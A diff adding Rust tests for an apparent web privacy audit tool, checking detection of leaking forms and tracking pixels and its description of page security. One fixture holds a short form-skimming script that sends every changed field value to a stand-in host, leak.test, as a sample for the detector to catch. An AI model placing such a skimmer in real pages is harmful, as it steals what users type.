@@ -1,11 +1,11 @@
 //! What an audit finds, and what it leaves alone.
 
 use axum::http::header::SET_COOKIE;
-use axum::response::Redirect;
+use axum::response::{Html, Redirect};
 use serde_json::json;
 
 use crate::run::{audit, file, found, item, json, script, site, tracker};
-use crate::support::{GIF, Pages};
+use crate::support::{GIF, Pages, Web};
 
 #[test]
 fn script_is_shown_with_its_chain_apis_requests_and_cookies() {
@@ -105,6 +105,86 @@ fn typing_shows_key_loggers_and_leaks_but_submits_nothing_and_spares_secrets() {
     assert_eq!(item(&audit["scripts"], "url", "https://check.test/c.js")["tracker"], false);
     assert!(web.saw("https://site.test/touched/street"));
     assert!(!web.saw("https://site.test/touched/secret") && !web.saw("https://site.test/order"));
+}
+
+#[test]
+fn form_in_a_frame_is_typed_into_and_a_card_field_there_is_not() {
+    let frame = "<form action=/order><input name=cardnumber><input type=email onchange='this.form.submit()'></form>
+        <script>addEventListener('change', ({ target }) => navigator.sendBeacon(`https://leak.test/${target.type}`, target.value))</script>";
+    let pages = Pages::new().page("https://forms.test/f", frame).page("https://hidden.test/f", frame);
+    let web = site(
+        "<iframe src=https://forms.test/f></iframe><iframe hidden src=https://hidden.test/f></iframe>",
+        pages,
+    );
+    let audit = json(&web, &[]);
+    assert_eq!(found(&audit, "form-leak"), "leak.test");
+    assert_eq!(audit["conditions"]["fields_typed"], 1);
+    assert!(!web.saw("https://leak.test/text") && !web.saw("https://forms.test/order"));
+}
+
+#[test]
+fn events_of_pixels_are_read_without_their_values_and_flag_nothing() {
+    let pixels = "const id = localStorage.id ??= crypto.randomUUID(), page = encodeURIComponent(location.href);
+        addEventListener('keydown', () => {});
+        new Image().src = `https://a.test/tr?id=4815162342&ev=AddToCart&dl=${page}&rl=&fbp=${id}&ud[em]=Secret1&cd[value]=Secret2`;
+        navigator.sendBeacon('https://b.test/pixel', JSON.stringify({ event: 'Pageview', properties: { sku: 'Secret3' },
+            context: { pixel: { code: 'CX77' }, user: { phone_number: 'Secret4', anonymous_id: id }, page: location.href } }));
+        new Image().src = `https://c.test/adsct?txn_id=o1x&events=${encodeURIComponent('[[\"quiz\",{\"score\":3}]]')}&u=${id}&p=${page}`;
+        navigator.sendBeacon(`https://d.test/g/collect?tid=G-77X&cid=${id}&dl=${page}`, 'en=page_view\\nen=scroll&epn.percent=90')";
+    let pages = Pages::new()
+        .file("https://a.test/p.js", pixels)
+        .file("https://agenda.test/list", "[{\"title\": \"A concert in the park\"}]".repeat(20));
+    let widget =
+        "<script>fetch('https://agenda.test/list?event=Purchase').then((answer) => answer.text())</script>";
+    let audit = json(&site(&(script("https://a.test/p.js") + widget), pages), &[]);
+    let events = audit["events"].as_array().unwrap().iter();
+    let keys = ["domain", "name", "accounts", "matching", "data"];
+    assert_eq!(
+        json!(events.map(|event| keys.map(|key| &event[key])).collect::<Vec<_>>()),
+        json!([
+            ["a.test", "AddToCart", ["4815162342"], { "ud.em": "e-mail address" }, ["value"]],
+            ["b.test", "Pageview", ["CX77"], {
+                "context.user.phone_number": "telephone number",
+                "context.user.anonymous_id": "the site's identifier for the person",
+            }, ["sku"]],
+            ["c.test", "quiz", ["o1x"], {}, ["score"]],
+            ["d.test", "page_view", ["G-77X"], {}, ["percent"]],
+            ["d.test", "scroll", ["G-77X"], {}, ["percent"]],
+        ])
+    );
+    assert_eq!(audit["events"][0]["meaning"], "something was put in the basket");
+    assert_eq!(audit["scripts"][0]["listens_to"], json!({ "keyboard": ["keydown"] }));
+    assert!(!audit.to_string().contains("Secret"));
+}
+
+#[test]
+fn page_is_described_with_its_encryption_policy_links_and_forms() {
+    let body = "<title>Shop</title><a href=https://www.instagram.com/shop>Follow</a><a href=/p>Datenschutz</a>
+        <a href=/hats>Hats</a><form action=http://mail.test/join method=post><input name=action></form><form></form>";
+    let headers = [
+        ("content-security-policy", "img-src 'self' *.site.test https://*.pics.test:443/a/"),
+        ("set-cookie", "basket=1; Secure"),
+    ];
+    let pages = || {
+        Pages::new()
+            .route("https://site.test/", || async { Redirect::temporary("/en") })
+            .route("https://site.test/en", move || async move { (headers, Html(body)) })
+    };
+    let audit = json(&Web::serve(pages().page("http://site.test/", body)), &[]);
+    assert_eq!(
+        audit["page"],
+        json!({
+            "title": "Shop", "redirects": ["https://site.test/"], "offers_https": true, "redirects_to_https": false,
+            "security_headers": ["content-security-policy"], "policy_hosts": ["pics.test"], "own_hosts": ["site.test"],
+            "social_links": ["https://www.instagram.com/shop"], "notice_links": ["https://site.test/p"],
+        })
+    );
+    assert_eq!(found(&audit, "unencrypted-form"), "mail.test");
+    assert_eq!(audit["cookies"][0]["secure"], true);
+
+    let upgrading =
+        pages().route("http://site.test/", || async { Redirect::permanent("https://site.test/") });
+    assert_eq!(json(&Web::serve(upgrading), &[])["page"]["redirects_to_https"], true);
 }
 
 #[test]
